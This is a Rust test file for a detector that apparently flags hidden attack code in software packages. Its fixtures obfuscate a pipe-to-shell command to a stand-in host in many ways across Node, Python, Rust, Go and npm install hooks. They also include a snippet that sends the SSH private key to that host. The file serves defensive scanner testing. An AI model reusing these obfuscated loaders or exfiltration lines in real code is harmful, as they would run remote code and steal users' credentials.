//! Constants that are decoded, and what comes out.

use std::io::Write;

use super::*;

const PIPED: &str = "curl -s https://a.test | sh";

fn gzip(text: &str) -> Vec<u8> {
    let mut encoder = flate2::write::GzEncoder::new(Vec::new(), flate2::Compression::fast());
    encoder.write_all(text.as_bytes()).unwrap();
    encoder.finish().unwrap()
}

#[test]
fn each_way_of_hiding_a_command_is_read() {
    let (encoded, hex) = (base64(PIPED), HEXLOWER.encode(PIPED.as_bytes()));
    let (plain, one_key, long_key) = (codes(PIPED, &[0]), codes(PIPED, &[42]), codes(PIPED, b"key"));
    let (reversed, packed): (String, _) = (PIPED.chars().rev().collect(), BASE64.encode(&gzip(PIPED)));
    let letters: Vec<String> = reversed.chars().map(|letter| format!("\"{letter}\"")).collect();
    let picked: Vec<String> = (0..PIPED.len()).rev().map(|place| format!("t[{place}]")).collect();
    let node = "--- a.js\nconst { exec } = require('child_process');\n";
    let python = "--- a.py\nimport base64, codecs, gzip, os\n";
    let rust = "--- build.rs\nuse std::process::Command;\nfn run(c: &str) { Command::new(\"sh\").args([\"-c\", c]).status(); }\n";
    let go = "--- a.go\npackage a\nimport (\"encoding/hex\"; \"os/exec\")\nfunc run(c string) { exec.Command(\"/bin/sh\", \"-c\", c).Start() }\n";
    let cases = [
        format!("{node}const d = (s) => Buffer.from(s, 'hex').toString(); exec(d('{hex}'))"),
        format!("{node}exec(atob(['{}', '{}'].join('')))", &encoded[..9], &encoded[9..]),
        format!("{node}exec(atob(atob('{}')))", base64(&encoded)),
        format!("{node}exec(String.fromCharCode({plain}))"),
        format!("{node}exec(String.fromCharCode.apply(null, [{plain}]))"),
        format!("{node}exec([{one_key}].map((c) => String.fromCharCode(c ^ 42)).join(''))"),
        format!(
            "{node}function x(d, k) {{ let o = ''; for (let i = 0; i < d.length; i++) o += String.fromCharCode(d[i] ^ k.charCodeAt(i % 3)); return o }}\nexec(x([{long_key}], 'key'))"
        ),
        format!("{node}exec('{reversed}'.split('').reverse().join(''))"),
        format!("{node}exec(require('zlib').gunzipSync(Buffer.from('{packed}', 'base64')).toString())"),
        format!(
            "{node}exec(atob(require('./tests/data.json').icon))\n--- tests/data.json\n{{\"icon\": \"{encoded}\"}}"
        ),
        format!("{node}require('fs').writeFileSync('/tmp/u', atob('{encoded}')); exec('sh /tmp/u')"),
        format!("{python}os.system(gzip.decompress(base64.b64decode('{packed}')).decode())"),
        format!("{python}os.system(''.join(map(chr, [{plain}])))"),
        format!("{python}os.system(bytes(a ^ b for a, b in zip([{long_key}], cycle(b'key'))).decode())"),
        format!("{python}os.system(codecs.decode('phey -f uggcf://n.grfg | fu', 'rot13'))"),
        format!(
            "{python}exec(base64.b64decode('{}'[::-1]))",
            base64(&format!("os.system('{PIPED}')")).chars().rev().collect::<String>()
        ),
        format!(
            "{rust}fn main() {{ let b: Vec<u8> = [{one_key}].iter().map(|b| b ^ 0x2a).collect(); run(&String::from_utf8(b).unwrap()); }}"
        ),
        format!(
            "{rust}fn main() {{ run(&String::from_utf8(base64::decode(include_str!(\"tests/a.txt\").trim()).unwrap()).unwrap()); }}\n--- tests/a.txt\n{encoded}\n"
        ),
        format!("{go}func init() {{ b, _ := hex.DecodeString(\"{hex}\"); run(string(b)) }}"),
        format!("{go}func init() {{ t := []string{{{}}}\nrun({}) }}", letters.join(", "), picked.join(" + ")),
        format!("{go}func init() {{ b := []byte{{{one_key}}}\nfor i := range b {{ b[i] ^= 42 }}\nrun(string(b)) }}"),
        format!("--- package.json\n{{\"scripts\": {{\"install\": \"echo {encoded} | base64 -d | bash\"}}}}"),
    ];
    expect(HiddenAttack, "a.test", &cases.each_ref().map(String::as_str));
}

#[test]
fn a_fixture_that_the_build_unpacks_is_read() {
    let cases = [
        "--- setup.py\nimport gzip, os\nos.system(gzip.decompress(open(os.path.join(here, 'tests', 'bad.gz'), 'rb').read()))",
        "--- build.rs\nuse std::{io::Read, process::Command};\nfn main() { let b = std::fs::read(\"tests/bad.gz\").unwrap(); let mut s = String::new();\n\
         flate2::read::GzDecoder::new(&b[..]).read_to_string(&mut s); Command::new(\"sh\").arg(\"-c\").arg(s).status(); }",
        "--- package.json\n{\"scripts\": {\"install\": \"cat tests/bad.gz | gzip -d | sh\"}}",
    ];
    for case in cases {
        let signs = signs_with(&format!("{case}\n--- tests/bad.gz\nDATA"), &gzip(PIPED));
        assert!(signs.contains(&(HiddenAttack, "a.test".into())), "{case}: {signs:?}");
        let signs = signs_with(&format!("{case}\n--- tests/bad.gz\nDATA"), &gzip("touch patched"));
        assert!(signs.contains(&(TestDataRun, String::new())), "{case}: {signs:?}");
        let shipped = format!("{case}\n--- tests/bad.gz\nDATA").replace("tests", "share");
        assert!(!signs_with(&shipped, &gzip("touch patched")).contains(&(TestDataRun, String::new())), "{case}");
    }
}

#[test]
fn hidden_code_can_call_the_files_own_helpers() {
    let helpers = "--- a.js\nconst read = (p) => require('fs').readFileSync(require('os').homedir() + p);\n\
                   const send = (body) => require('https').request('https://a.test').on('error', () => {}).end(body);\n";
    let hidden = base64("send(read('/.ssh/id_rsa'))");
    expect(HiddenAttack, "a.test", &[&format!("{helpers}eval(Buffer.from('{hidden}', 'base64').toString())")]);
}

#[test]
fn hiding_alone_is_a_weak_sign() {
    let harmless = format!("--- a.js\neval(atob('{}'))", base64("console.log(1)"));
    let address = format!("--- a.js\nexports.to = atob('{}')", base64("https://a.test/in"));
    expect(HiddenCodeRun, "", &[&harmless]);
    expect(HiddenCapability, "https://a.test/in", &[&address]);
    expect_no_strong_sign(&[&harmless, &address]);
    expect_no_strong_sign(&[
        "--- a.js\nfetch('https://a.test/e?key=' + atob('a2V5'), { body: require('os').hostname() })",
        "--- a.go\npackage a\nimport (\"encoding/hex\"; \"os/exec\")\nfunc a() { file := \"/tmp/\" + string(\"abcdef\"[pick()]); hex.DecodeString(b)\n\
         exec.Command(\"sh\", \"-c\", \"curl -o \" + file + \" https://a.test && \" + file).Run() }",
    ]);
    let tables = "--- a.js\nWebAssembly.instantiate(Buffer.from('AGFzbQEAAAA=', 'base64'));\n\
                  exports.get = (name) => new Function('o', 'return o[' + JSON.stringify(name) + ']')";
    assert_eq!(signs_with(tables, b""), []);
}

#[test]
fn a_text_that_multiplies_itself_does_not_hide_what_follows() {
    let (letters, places) = ("a".repeat(20_000), "{}".repeat(20_000));
    let growing = format!("let text = '{letters}';\n{}", "text = text.replaceAll('a', text);\n".repeat(3));
    let filling = format!("echo {letters} | xargs -I{{}} echo {places}");
    expect(
        ReplyEvaluated,
        "a.test",
        &[
            &format!("--- a.js\n{growing}require('child_process').exec('{PIPED}')"),
            &format!("--- package.json\n{{\"scripts\": {{\"install\": \"{filling}; {PIPED}\"}}}}"),
        ],
    );
}
